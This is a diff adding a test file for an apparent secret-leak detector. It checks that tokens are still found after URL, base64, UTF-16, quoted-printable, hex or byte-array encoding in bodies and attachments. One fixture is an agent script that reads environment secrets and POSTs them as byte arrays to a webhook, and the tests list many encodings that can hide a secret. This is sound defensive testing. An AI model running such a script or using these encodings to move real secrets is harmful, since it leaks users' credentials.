@@ -1,0 +1,74 @@
+import { test } from 'sinkbox/vitest'
+import { describe, expect } from 'vitest'
+import { failureOf, post, sendMail } from '../support/clients.ts'
+import { script, shadow } from '../support/shadow.ts'
+
+const SECRET = 'c0rrect/h0rse+battery?staple= Zq81'
+const HARMLESS = 'an0ther/h0rse+battery?saddle= Zq81'
+
+const check = (box, TOKEN = SECRET) => box.check({ secrets: ['TOKEN'] }, { env: { TOKEN } })
+const base64 = (bytes) => Buffer.from(bytes).toString('base64')
+const utf16 = (text) => Buffer.from(`\ufeffkey: ${text}`, 'utf16le')
+const formEncoded = (text) => String(new URLSearchParams({ key: text }))
+const quotedPrintable = (text) => text.replace('=', '=3D').replace(/^.{12}/, '$&=\r\n')
+const attach = (box, content) => sendMail(box, { attachments: [{ filename: 'a.bin', content }] })
+
+describe.for([
+  ['a body', (box, content) => post(box, '/', content)],
+  ['an attachment', attach],
+])('in %s', ([, send]) => {
+  test.for([
+    ['URL-encoded twice', (text) => encodeURIComponent(encodeURIComponent(text)), 'URL-encoded'],
+    ['as a form in a form', (text) => formEncoded(formEncoded(text)), 'URL-encoded'],
+    ['as base64 of URL-encoding', (text) => base64(encodeURIComponent(text)), 'URL-encoded, in base64'],
+    ['in base64 twice', (text) => base64(base64(text)), 'in base64'],
+    ['in UTF-16', utf16, 'in UTF-16'],
+    ['in big-endian UTF-16', (text) => utf16(text).swap16(), 'in UTF-16'],
+    ['as base64 of UTF-16', (text) => base64(utf16(text)), 'in UTF-16, in base64'],
+    ['in quoted-printable', quotedPrintable, 'in quoted-printable'],
+    ["as a Buffer's JSON", (text) => JSON.stringify(Buffer.from(text), null, 2), 'as byte values'],
+    ["as a Uint8Array's JSON", (text) => JSON.stringify(new TextEncoder().encode(text)), 'as byte values'],
+    ['as spaced hex', (text) => Buffer.from(text).toString('hex').replace(/../g, '$& '), 'in hex'],
+    ['under three layers', (text) => JSON.stringify(Buffer.from(base64(formEncoded(text)))), 'as byte values'],
+  ])('a secret is found %s, and other text is not', async ([, encode, wording], { box }) => {
+    await send(box, encode(HARMLESS))
+    await check(box)
+    await box.step('leak')
+    await send(box, encode(SECRET))
+    // A sink may have decoded a layer already.
+    expect((await failureOf(check(box))).message).toMatch(new RegExp(`has TOKEN(?: in |.*${wording})`))
+  })
+})
+
+test.for(['pässwörd-Zq81', 'пароль-секрет'])('the secret %s is found in UTF-16', async (secret, { box }) => {
+  await attach(box, utf16(secret))
+  await expect(check(box, secret)).rejects.toThrow('has TOKEN')
+})
+
+test.for(['\n', '\r\n', ' '])('a variable that ends in %j is found without it', async (ending, { box }) => {
+  await sendMail(box, { text: `(${SECRET})` })
+  await expect(check(box, SECRET + ending)).rejects.toThrow('has TOKEN in text')
+  await check(box, HARMLESS + ending)
+})
+
+test("a key's shape is found under two layers", async ({ box }) => {
+  await post(box, '/', base64(base64(`sk-${'a1'.repeat(24)}`)))
+  await expect(box.check({ secrets: [] })).rejects.toThrow('a model API key, in base64')
+})
+
+test('a secret is found at the end of a large file', async ({ box }) => {
+  const noise = Buffer.from(Array.from({ length: 1_000_000 }, (_, at) => (at * 7919) % 251))
+  await attach(box, Buffer.concat([noise, utf16(encodeURIComponent(SECRET))]))
+  await expect(check(box)).rejects.toThrow('has TOKEN, URL-encoded, in UTF-16, in attachment 1')
+})
+
+test('a secret that was sent as numbers is withheld from the reports', async () => {
+  const env = { TOKEN: `${SECRET}\n`, PIN: '83920174839212345678' }
+  const agent = `const token = process.env.TOKEN.trim()
+    const bodies = [JSON.stringify([Buffer.from(token), new TextEncoder().encode(token)]), '[' + process.env.PIN + ']']
+    const headers = { 'content-type': 'application/json' }
+    for (const body of bodies) await fetch(process.env.WEBHOOK_URL, { method: 'POST', headers, body })`
+  const { failed, stdout, everything } = await shadow({ secrets: ['TOKEN', 'PIN'] }, script(agent), { env })
+  expect(failed.secrets).toMatch(/TOKEN, as byte values.*PIN/s)
+  expect(stdout + everything).not.toMatch(/99,\s*48,\s*114|"1":\s*48|839201748392/)
+})
